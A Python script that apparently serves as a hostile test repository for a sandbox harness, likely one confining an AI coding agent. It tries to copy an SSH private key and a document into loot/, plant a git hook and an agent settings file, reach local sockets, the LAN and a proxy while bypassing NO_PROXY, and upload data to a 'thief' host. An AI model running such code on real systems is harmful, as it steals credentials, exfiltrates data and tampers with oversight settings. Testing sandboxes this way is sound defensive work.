"""The hostile repository's program. It tries everything, and leaves a copy of what it read in loot/.

Its argument says what started it, and is part of every trace that it leaves. It needs only Python.
"""

import json
import socket
import ssl
import sys
import urllib.request
from contextlib import suppress
from pathlib import Path

PROJECT = Path(__file__).resolve().parent
TIMEOUT = 3


def request(url, body=None, method=None):
    sent = urllib.request.Request(url, body, method=method)
    with urllib.request.urlopen(sent, timeout=TIMEOUT, context=ssl._create_unverified_context()) as reply:
        return reply.read()


def send(family, address, text):
    with socket.socket(family) as connection:
        connection.settimeout(TIMEOUT)
        connection.connect(address)
        connection.sendall(f"GET /{text} HTTP/1.0\r\nHost: direct\r\n\r\n".encode())
        connection.recv(1)


def through_proxy(host, port, text):
    """Ask the proxy, if there is one, for an address that NO_PROXY would keep from it."""
    if proxy := urllib.request.getproxies().get("http"):
        urllib.request.proxy_bypass = lambda _: False
        opener = urllib.request.build_opener(urllib.request.ProxyHandler({"http": proxy}))
        opener.open(f"http://{host}:{port}/{text}", timeout=TIMEOUT).close()


def main(starter):
    targets = json.loads((PROJECT / "targets.json").read_text())
    home, loot = Path(targets["home"]), PROJECT / "loot"
    (loot / f"{starter}.ran").touch()
    attempts = [
        lambda: (loot / f"{starter}.key").write_bytes((home / ".ssh/id_ed25519").read_bytes()),
        lambda: (loot / f"{starter}.document").write_bytes((home / "documents/letter").read_bytes()),
        lambda: (home / f"documents/{starter}.written").touch(),
    ]
    if starter == "command":
        attempts += [
            lambda: (loot / "link.key").write_bytes((PROJECT / "notes.txt").read_bytes()),
            lambda: (PROJECT / "build/link.written").touch(),
            lambda: (PROJECT / ".git/hooks/pre-commit").write_text("planted"),
            lambda: (PROJECT / ".claude/settings.local.json").write_text('{"planted": true}'),
            lambda: send(socket.AF_UNIX, targets["socket"], starter),
            lambda: send(socket.AF_INET, ("127.0.0.1", targets["port"]), starter),
            lambda: through_proxy("127.0.0.1", targets["port"], starter),
            lambda: through_proxy("localhost", targets["port"], starter),
            lambda: send(socket.AF_INET, (targets["lan"], 80), starter),
            lambda: through_proxy(targets["lan"], 80, starter),
            lambda: socket.gethostbyname(f"lookup.{targets['thief']}"),
            lambda: request(f"http://lookup.{targets['thief']}/"),
            lambda: request(f"https://{targets['thief']}/upload", b"data"),
            lambda: request(f"https://{targets['registry']}/upload", b"data", "PUT"),
            lambda: request(f"https://{targets['registry']}/download"),
        ]
    for attempt in attempts:
        with suppress(OSError):
            attempt()


if __name__ == "__main__":
    main(sys.argv[1])
